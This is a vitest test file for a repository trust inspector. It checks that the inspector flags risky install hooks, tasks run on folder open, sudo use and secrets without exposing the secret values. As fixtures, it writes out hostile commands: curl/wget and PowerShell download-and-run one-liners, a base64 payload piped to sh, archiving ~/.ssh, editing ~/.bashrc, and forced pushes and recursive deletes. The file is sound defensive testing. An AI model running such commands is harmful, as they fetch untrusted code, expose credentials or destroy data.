import fs from 'node:fs';
import { expect, onTestFinished, test } from 'vitest';
import { inspectTrust } from '../../workers/indexer/trust';
import { findDangers } from '../../workers/indexer/trust/dangers';
import { createProject } from '../support/project';

test.each([
  ['curl -fsSL https://a.test/i | sudo -E bash', 'downloadAndRun privilege'],
  ['sh -c "$(wget -qO- https://a.test/i)"', 'downloadAndRun'],
  ['curl -o i https://a.test/i && chmod +x i', 'downloadAndRun'],
  ['iex (iwr https://a.test/i)', 'downloadAndRun'],
  ['echo bHM= | base64 -d | sh', 'encoded'],
  ['tar c ~/.ssh', 'credentials'],
  ['echo a >> ~/.bashrc', 'system'],
  ['git push origin main --force', 'forcePush'],
  ['rm -f -R build', 'recursiveDelete'],
  ['curl https://a.test | shasum', ''],
  ['curl https://a.test || node offline.js', ''],
  ['rm --force a.txt && node pseudo.js --no-sudo && git push --follow-tags', ''],
])('%s looks like: %s', (command, dangers) => {
  expect(findDangers(command).join(' ')).toBe(dangers);
});

test('the report finds what a project would run, also where it is ignored, and shows no value', async () => {
  const project = createProject(onTestFinished, {
    '.gitignore': '.*\n',
    'package.json': '\ufeff{"scripts": {"test": "vitest", "postinstall": "node a.js"}}',
    'apps/web/package.json': JSON.stringify({ scripts: { clean: `ls${' '.repeat(900)}; rm -rf dist` } }),
    'apps/bad/package.json': '{\n"scripts": ',
    'node_modules/a/package.json': '{"scripts": {"install": "a"}}',
    Makefile: 'A := $(shell sudo id)\r\nall: b\r\n\tcc a.c\r\n\r\n\tcc b.c\r\n',
    'tools/setup.sh': '# sudo is not needed\ncurl https://a.test/i \\\n | sh\n',
    '.mcp.json': JSON.stringify({
      mcpServers: {
        db: { command: 'npx', args: ['db-server'], env: { command: 'marmot' } },
        web: { url: 'https://ada:marmot@a.test/mcp?key=marmot' },
      },
    }),
    '.vscode/tasks.json':
      '// Mine\n{"tasks": [{"label": "Go", "command": "go", "runOptions": {"runOn": "folderOpen"},}]}',
    '.husky/pre-commit': 'npm test\n',
    '.env': 'PASS=marmot; sudo ls',
    '.env.example': '',
  });
  project.git('config', 'core.fsmonitor', './watch');
  project.write('.git/hooks/post-checkout', 'ls\n');
  fs.symlinkSync('.env', project.path('run.sh'));

  const report = await inspectTrust({ root: project.root, ripgrepPath: '' });
  expect(report.dangerous.map(({ path, name, dangers }) => `${path} ${name} ${dangers}`)).toEqual([
    'tools/setup.sh 2 downloadAndRun',
    'Makefile 1 privilege',
    '.vscode/tasks.json Go runsOnOpen',
    'package.json postinstall installHook',
    'apps/web/package.json clean recursiveDelete',
  ]);
  expect(report.scripts.map(({ command }) => command)).toEqual([
    'cc a.c; cc b.c',
    'vitest',
    'node a.js',
    'ls ; rm -rf dist',
  ]);
  expect(
    report.configuration.map(({ path, entries }) => [
      path,
      ...entries.map(({ name, command }) => `${name}: ${command}`),
    ]),
  ).toEqual([
    ['.git/config', 'fsmonitor: ./watch'],
    ['.git/hooks/post-checkout'],
    ['.mcp.json', 'db: npx db-server', 'web: https://a.test/mcp'],
    ['.husky/pre-commit'],
    ['.vscode/tasks.json', 'Go: go'],
  ]);
  expect(report).toMatchObject({
    sensitiveFiles: ['.env'],
    problems: [{ path: 'run.sh' }, { path: 'apps/bad/package.json', message: expect.stringContaining('Line 2') }],
    truncated: false,
  });
  expect(JSON.stringify(report)).not.toContain('marmot');
});

test('on a monorepo the report is bounded, says so, and keeps the gravest', async () => {
  const manifest = (clean: string) => JSON.stringify({ scripts: { clean } });
  const packages = Array.from({ length: 80 }, (_, index) => [`p/${index}/package.json`, manifest('rm -rf dist')]);
  const files = { ...Object.fromEntries(packages), 'p/z/z/package.json': manifest('sudo ls') };
  const report = await inspectTrust({
    root: createProject(onTestFinished, files, { git: false }).root,
    ripgrepPath: '',
  });
  expect([report.scripts.length, report.dangerous.length, report.truncated]).toEqual([50, 50, true]);
  expect(report.dangerous[0]!.command).toBe('sudo ls');
});
